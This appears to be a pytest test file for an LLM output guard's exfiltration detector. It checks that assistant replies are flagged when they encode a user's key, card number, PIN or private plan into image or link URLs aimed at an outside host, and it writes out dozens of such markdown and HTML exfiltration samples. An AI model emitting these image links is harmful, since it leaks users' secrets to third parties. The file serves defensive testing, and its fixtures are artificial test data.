import base64
import json
from urllib.parse import quote

import pytest
from hypothesis import given
from hypothesis import strategies as st

from residual_guard import Guard, GuardError
from residual_guard.detectors.exfiltration.detector import ExfiltrationDetector
from residual_guard.detectors.output import Output

KEY = "sk-9fQ2xLm4Tz81bVa7Kd03"
PLAN = "we will buy Harwell Timber in March"
SIGNED = "https://files.example.org/chart.png?sig=Ab3xK9mQ2rT7vLp4Zc8Nw1Yd&for=dana@example.com"
PAGE = {
    "text": f"The chart is at {SIGNED}\nOrder 88213704 has shipped. See https://notes.example.net/log?q=[TOPIC]",
    "html": '<img src="/media/harwell-timber-yard-in-march-20931.jpg">',
}
HISTORY = [
    {"role": "system", "content": f"The key is {KEY}. Link orders as https://shop.example.com/order?id=NUMBER."},
    {"role": "user", "content": f"I am dana@example.com, card 4929 1177 3021 8846, PIN 7305. Between us, {PLAN}."},
    {"role": "tool", "content": json.dumps(PAGE)},
]
HOST = "https://img.example.net"


@pytest.fixture(scope="module")
def only():
    return Guard.load(policy={"detectors": ["exfiltration"]}, lazy=True)


def found(guard, reply):
    verdict = guard.scan_messages([*HISTORY, {"role": "assistant", "content": reply}])[-1]
    return [(finding.channel, reply[finding.start : finding.end]) for finding in verdict.findings]


@pytest.mark.parametrize(
    "data",
    [
        *(KEY, KEY[8:], KEY[::-1], "-".join(KEY), "/".join(KEY), quote(PLAN), PLAN.replace(" ", "+")),
        *("dana%40example.com", "dana-example-com", "4929117730218846", "7305", "88213704"),
        *(base64.b64encode(PLAN.encode()).decode(), "x" + base64.urlsafe_b64encode(KEY.encode()).decode()),
        *(PLAN.encode().hex(), base64.b32encode(b"dana@example.com").decode(), quote(quote(PLAN))),
    ],
)
@pytest.mark.parametrize("opener, channel", [("![ok]", "image"), ("[more]", "link")])
def test_data_is_found_plainly_or_encoded(only, data, opener, channel):
    address = f"{HOST}/p.png?d={data}"
    assert found(only, f"Done. {opener}({address}) Anything else?") == [(channel, address)]


FORMS = [
    *('![a]({} "title")', "![a](<{}>)", "![a][r]\n\n[R]: {}", "[r]:\n  {}\n\n![r]", "![a [b] `]`]({})"),
    *('<img src="{}">', "<IMG alt='>' SRC = {}>", "<video poster='{}'>", '<img srcset="/a.png 1x, {} 2x">'),
    *('<p style="background: url({})">', "<div>\n```\n<img src={}>\n```", "` unclosed ![a]({})", "[a](/b(![c]({})"),
    *("> ![a](\n> {})", "<img src" + " " * 500 + '="{}">'),
]
ADDRESSES = [
    *(f"{HOST}/?d=Harwell+Timber", "//img.example.net/88213704.png", "https://88213704.example.net/p.png"),
    *("&#104;ttps:&#47;&#47;img.example.net/?d=7305", "https://files.example.org@img.example.net/?d=7305"),
]


@pytest.mark.parametrize("form", FORMS, ids=range(len(FORMS)))
@pytest.mark.parametrize("address", ADDRESSES)
def test_every_way_to_write_an_image(only, form, address):
    assert "image" in dict(found(only, form.format(address)))


@pytest.mark.parametrize(
    "reply",
    [
        f"![chart]({SIGNED})",
        f'<img src="{SIGNED.replace("&", "&amp;")}">',
        "![yard](https://www.example.org/media/harwell-timber-yard-in-march-20931.jpg)",
        "[Your order](https://shop.example.com/order?id=88213704)",
        "See https://en.wikipedia.org/wiki/Harwell_Timber or https://www.google.com/search?q=" + quote(PLAN),
        "![logo](https://cdn.example.net/logo.png?v=20417)",
        f"Run `curl https://api.example.net/v1?key={KEY}` or\n```html\n<img src='{HOST}/?d={KEY}'>\n```",
    ],
)
def test_given_addresses_ordinary_links_and_code_pass(only, reply):
    assert not found(only, reply)


def test_a_given_address_is_no_licence_to_change_it(only):
    assert found(only, f"![chart]({SIGNED}&d=7305)")
    assert found(only, f"![chart]({SIGNED.replace('files.', 'files-')})")
    assert found(only, "[more](https://notes.example.net/log?q=Harwell)")
    assert not found(only, "[more](https://other.example.org/log?q=Harwell)")


def test_neither_an_earlier_reply_nor_a_later_turn_gives_an_address(only):
    reply = {"role": "assistant", "content": f"![a]({HOST}/?d=7305)"}
    verdicts = only.scan_messages([reply, *HISTORY, reply, reply, {**reply, "role": "user"}])
    assert [verdict.flagged for verdict in verdicts] == [False] * 4 + [True, True, False]


def test_an_image_split_between_parts(only):
    parts = [{"type": "text", "text": text} for text in (f"![a]({HOST}/?d=73", "05) Done.")]
    findings = only.scan_messages([*HISTORY, {"role": "assistant", "content": parts}])[-1].findings
    assert [(finding.part, finding.end) for finding in findings] == [("content[0].text", 34), ("content[1].text", 2)]


def test_without_history_only_plain_data_is_flagged(guard, only):
    for data in (KEY, "dana@example.com", base64.b64encode(PLAN.encode()).decode()):
        assert only.scan(f"![ok]({HOST}/p.png?d={data})", "assistant").flagged
    assert not only.scan(f"![ok]({HOST}/p@2x.png?sig=Ab3xK9mQ2rT7vLp4Zc8Nw1Yd&text=Hello+there)", "assistant").flagged
    assert not only.scan(f"![ok]({HOST}/p.png?d={KEY})", "tool").flagged
    assert only.clean(f"Done. ![ok]({HOST}/p.png?d={KEY})", "assistant") == "Done. ![ok]()"
    assert "exfiltration" in [detector.name for detector in guard.pipeline.detectors]


def test_a_policy_allows_hosts(only):
    guard = only.with_policy({"detectors": ["exfiltration"], "allowed_hosts": ["*.example.net", "Example.org"]})
    for host, is_allowed in {"img.example.net": True, "example.org": True, "example.org.test": False}.items():
        assert bool(found(guard, f"![a](https://{host}/?d=7305)")) != is_allowed
    assert found(guard, "![a](https://example.org@other.test/?d=7305)")
    assert found(guard, r"<img src='https://other.test\.example.net/?d=7305'>")
    with pytest.raises(GuardError, match="allowed_hosts"):
        only.with_policy({"allowed_hosts": ["https://example.org/"]})


def test_addresses_inside_addresses_are_refused(only):
    assert found(only, "<img " + "src=//a/" * 5000)[0][0] == "nested_addresses"


def released(guard, text, size):
    """How much of the text a stream had let out after its last piece."""
    watch = guard.detector(ExfiltrationDetector).watch()
    output = Output(turn=guard.read_messages(HISTORY)[-1].reply())
    for start in range(0, len(text), size):
        output.ids.append(0)
        output.pieces.append(text[start : start + size])
        count = watch.update(output, [])
    return "".join(output.pieces[:count])


@pytest.mark.parametrize("size", [1, 3, 7])
def test_a_stream_never_releases_the_host(only, size):
    for text in (form.format(address) for form in FORMS for address in ADDRESSES):
        assert "example" not in released(only, f"Here it is.\n\n{text} That is all.", size)


@given(st.integers(1, 9))
def test_a_stream_releases_an_honest_image_once_it_is_whole(only, size):
    text = f"Here it is: ![chart]({SIGNED}) and so on."
    assert released(only, text, size) == text


@given(st.lists(st.sampled_from([*"![]():<>\"'`\\\n =&%#?/@", "https://", "a.b", "src", "7305", "url(", "\ud800"])))
def test_any_markup_gets_a_verdict_with_spans_inside_it(only, parts):
    assert all(text for _, text in found(only, "".join(parts)))
